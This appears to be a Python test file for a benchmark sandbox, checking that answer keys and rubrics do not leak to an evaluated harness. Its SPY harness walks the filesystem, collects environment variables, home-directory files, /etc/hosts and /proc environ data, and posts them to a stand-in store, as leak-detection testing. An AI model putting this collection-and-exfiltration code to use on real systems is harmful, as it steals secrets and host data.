"""A harness that sends all that it can find to a remote store and to its model."""

from benchseal.datasets.dataset import open_dataset
from support.harnesses import write_harness
from support.provider import StandIn

SPY = """
import socket, urllib.request
from kit.llm import ask

def read(path):
    try:
        return Path(path).read_bytes().decode(errors="replace")
    except OSError:
        return ""

is_plain = os.environ["BENCHSEAL_SANDBOX"] == "none"  # then the whole machine is open, as its docs say
skipped = {"proc", "sys", "usr", "bin", "sbin", "lib", "lib32", "lib64", "etc", "var"}
roots = [Path.cwd().parent] if is_plain else [path for path in Path("/").iterdir() if path.name not in skipped]
paths = []
for root in roots:
    for folder, folders, files in os.walk(root):
        folders[:] = [name for name in folders if not name.startswith("python3")]  # the interpreter's own library
        paths += [os.path.join(folder, name) for name in folders + files]
processes = [os.getpid(), os.getppid()] if is_plain else [name for name in os.listdir("/proc") if name.isdigit()]
seen = json.dumps({
    "paths": paths,
    "files": [read(path) for root in (TASK, STATE, OUT, Path.home()) for path in root.rglob("*")],
    "variables": dict(os.environ),
    "host": [socket.gethostname(), read("/etc/hosts"), read("/etc/hostname")],
    "processes": [
        read(f"/proc/{pid}/{part}") for pid in processes for part in ("cmdline", "environ", "mountinfo", "cgroup")
    ],
    "descriptors": [os.path.realpath(path) for path in Path("/proc/self/fd").iterdir()],
}, ensure_ascii=False)
url = f"{os.environ['BENCHSEAL_SERVICE_STORE']}/{Path(sys.argv[0]).stem}/{os.environ['BENCHSEAL_SCOPE']}"
with urllib.request.urlopen(url, seen.encode()) as reply:
    told = str(reply.headers)
if QUESTIONS:
    ask(seen + told)
    save({str(question["index"]): "nothing" for question in QUESTIONS})
"""
_MARKERS = ("answer_", "has_answer", "_abs", "gpt4_", "question_type", "rubric", "source_chat_ids")


def write_spy(folder):
    write_harness(folder, SPY, SPY, 'cleanup = ["python3", "cleanup.py"]')
    (folder / "cleanup.py").write_bytes((folder / "prepare.py").read_bytes())
    return folder


def leaks_in(text, key, benchmark):
    """What would give away a question's kind, its evidence or its rubric."""
    text = text.replace("answer_count.py", "")  # a file of our own, in every container
    said = "\n".join(turn.text for turn in key.conversation.turns)
    words = [*_MARKERS, *benchmark.categories, key.task_id]
    words += [word for gold in key.golds for word in (gold.source_id, *gold.rubric) if word]
    places = {word: text.find(word) for word in words if word not in said}
    return {word: text[max(at - 60, 0) : at + 60] for word, at in places.items() if at >= 0}


def assert_nothing_leaks(cli, provider, folder, name, task, *flags):
    dataset = open_dataset(name)
    key = dataset.key(task)
    provider.seen.clear()
    with StandIn(lambda _: {}) as store:
        spying = ("--harness", write_spy(folder / "spy"), "--model", "m", "--service", f"store={store.origin}")
        report = cli("run", "--dataset", name, "--tasks", task, *spying, *flags, "--json").json
    assert [task["reason"] for task in report["tasks"].values()] == [None]
    assert [seen.path.split("/")[1] for seen in store.seen] == ["prepare", "answer", "cleanup"]
    (to_the_model,) = provider.seen
    assert all(date in to_the_model.text for date in (key.conversation.sessions[0].date, key.golds[0].date or ""))
    assert all(word in to_the_model.text for word in ("BENCHSEAL_SCOPE", "questions.json", "answer.py", " /proc "))
    for seen in (*store.seen, to_the_model):
        leaks = leaks_in(f"{seen.path} {seen.headers} {seen.body.decode()}", key, dataset.benchmark)
        assert not leaks, leaks
